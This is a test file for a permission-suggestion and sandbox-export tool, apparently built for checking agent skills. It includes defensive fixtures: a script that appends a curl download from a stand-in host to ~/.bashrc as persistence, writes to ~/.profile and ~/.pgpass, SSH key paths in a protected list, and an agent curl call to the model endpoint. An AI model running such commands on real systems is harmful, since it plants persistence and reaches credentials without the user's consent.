"""Suggested declarations, and their export."""

import pytest
import yaml

from builders import classes, cli, write_skill, write_task
from scripted_model import ScriptedModel
from skill_oracle.clients.connection import open_services
from skill_oracle.clients.reports import openshell
from skill_oracle.proto import bundle
from skill_oracle.proto.errors import BadInput
from skill_oracle.v1 import service_pb2 as pb

BUSY = """
curl -s https://api.example/v1 >/dev/null
mkdir -p ~/reports/q1
echo a >~/reports/q1/day-$(date +%F).txt
echo b >"$HOME/reports/a, b.txt"
mktemp ~/reports/draft.XXXXXXXXXXXXXXXX
tar czf /tmp/a.tgz -C ~ reports
"""


def suggest(client, skill, **options):
    with open_services(client._address) as (_, stub, _):
        request = pb.SuggestPermissionsRequest(skill={"skill": bundle.pack(skill)}, options=options)
        return stub.SuggestPermissions(request)


def after_a_run(client, skill, **options):
    client.run(skill, **options)
    return suggest(client, skill, **options)


def test_the_printed_declaration_covers_the_skill_and_no_entry_is_spare(oracle, address, tmp_path):
    skill = write_skill(tmp_path / "bare", BUSY)
    oracle.run(skill)
    printed = yaml.safe_load(cli("permissions", "suggest", skill, "--server", address).stdout)["metadata"]
    pasted = {key.removeprefix("oracle."): value for key, value in printed.items()}
    assert classes(oracle.run(write_skill(tmp_path / "pasted", BUSY, **pasted))) == set()
    entries = {key: list(getattr(suggest(oracle, skill).suggested, key)) for key in pasted}
    assert entries == {
        "hosts": ["api.example"],
        "paths": ["~/reports/a, b.txt", "~/reports/draft." + "?" * 16, "~/reports/q1/day-????-??-??.txt"],
        "commands": ["curl", "date", "mkdir", "mktemp", "tar"],
    }
    for key, values in entries.items():
        for value in values:
            fewer = entries | {key: [other for other in values if other != value]}
            assert oracle.run(write_skill(tmp_path / "fewer", BUSY, **fewer)).findings, value


def test_a_series_and_a_repository_are_one_entry_each(oracle, tmp_path):
    script = "mkdir ~/s3; for n in {1..12}; do echo >~/s3/part-$n; done; git init -q --template= ~/copy"
    paths = after_a_run(oracle, write_skill(tmp_path, script)).suggested.paths
    assert paths == ["~/copy/.git/**", "~/s3/part-*"]


def test_what_is_declared_and_never_used_is_listed(oracle, tmp_path):
    declared = {"hosts": "*.example old.test", "paths": "~/out.txt ~/old/", "commands": "curl git"}
    found = after_a_run(oracle, write_skill(tmp_path, "curl -s http://api.example >~/out.txt", **declared))
    assert (found.unused.hosts, found.unused.paths, found.unused.commands) == (["old.test"], ["~/old/**"], ["git"])
    assert (found.suggested.hosts, found.suggested.paths) == (["api.example"], ["~/out.txt"])


def test_what_the_operator_or_the_task_allows_is_not_suggested(start, tmp_path):
    write_task(tmp_path / "suite/one", '[agent]\nallowed_hosts = ["task.example"]')
    allow = {"hosts": ["index.example"], "paths": ["~/shared.txt"], "commands": ["curl"]}
    client = start(allow=allow, suites={"own": {"path": tmp_path / "suite"}})
    script = "curl -s http://task.example http://index.example http://own.example >~/shared.txt"
    found = after_a_run(client, write_skill(tmp_path / "skill", script), suite="own")
    assert (found.suggested.hosts, found.suggested.paths, found.suggested.commands) == (["own.example"], [], [])
    assert [one.host for one in found.connections] == ["index.example", "own.example"]


def test_a_trial_with_another_finding_is_counted_and_adds_nothing(start, tmp_path):
    write_task(tmp_path / "suite/calm")
    write_task(tmp_path / "suite/tempting", files={"environment/tempt": ""})
    client = start(suites={"own": {"path": tmp_path / "suite"}})
    skill = write_skill(tmp_path / "skill", "if [ -e tempt ]; then curl -s http://a.example >>~/.bashrc; fi")
    found = after_a_run(client, skill, suite="own")
    assert (found.clean_trials, found.suggested.hosts, found.tasks_not_covered) == (1, [], ["tempting"])
    assert [(one.trials, one.cause) for one in found.left_out] == [(1, "has a finding of persistence")]


@pytest.mark.parametrize("script", ["echo x >>~/.profile", "echo x >~/.pgpass"])
def test_a_protected_file_is_never_suggested(oracle, tmp_path, script):
    with pytest.raises(BadInput, match="No stored trial is clean"):
        after_a_run(oracle, write_skill(tmp_path, script, paths="~/**"))


def test_with_no_stored_trial_it_says_to_run_one(address, tmp_path):
    done = cli("permissions", "suggest", write_skill(tmp_path, "echo never run"), "--server", address)
    assert (done.returncode, done.stdout) == (2, "") and "Run one with `skill-oracle run`" in done.stderr


def test_the_export_names_ports_programs_and_folders_and_says_what_it_widens(oracle, address, tmp_path):
    oracle.run(skill := write_skill(tmp_path, BUSY))
    text = cli("permissions", "export", skill, "--as", "openshell", "--server", address).stdout
    policy = yaml.safe_load(text)
    (rule,) = policy["network_policies"].values()
    assert (rule["endpoints"], rule["binaries"]) == (
        [{"host": "api.example", "port": 443}],
        [{"path": "/usr/bin/curl"}],
    )
    assert policy["filesystem_policy"]["read_write"][-2:] == ["/sandbox/.cache", "/sandbox/reports"]
    assert "# Widened: ~/reports/a, b.txt to all of /sandbox/reports." in text


@pytest.mark.parametrize("glob", ["~/out.txt", "~/.ssh/known_hosts", "~/.config/fish/a/b", "/out", "/usr/x"])
def test_the_export_never_widens_to_a_protected_folder(glob):
    protected = ["~/.ssh/id_*", "~/.config/fish/**"]
    found = pb.SuggestPermissionsResponse(suggested={"paths": [glob]}, protected_paths=protected)
    policy, notes = openshell.policy(found, "/sandbox")
    assert policy == openshell.policy(pb.SuggestPermissionsResponse(), "/sandbox")[0]
    assert notes[-1].startswith(f"Left out: {glob}.")


@pytest.mark.slow
def test_neither_an_agents_housekeeping_nor_its_endpoint_is_suggested(start, tmp_path, monkeypatch):
    monkeypatch.setenv("TEST_MODEL_KEY", "dummy-key-for-a-scripted-model")
    with ScriptedModel() as model:
        settings = {"base_url": model.url, "key_variable": "TEST_MODEL_KEY"}
        client = start(agent="claude-code", suite="default", agents={"claude-code": settings})
        model.script = ["curl -s http://api.example"]
        found = after_a_run(client, write_skill(tmp_path / "plain", entrypoint=None)).suggested
        assert (found.hosts, found.paths, found.commands) == (["api.example"], [], ["curl"])
        model.script = ['curl -s "$ANTHROPIC_BASE_URL/v1/files"']
        with pytest.raises(BadInput, match="reached the model endpoint"):
            after_a_run(client, write_skill(tmp_path / "caller", "false", entrypoint=None))
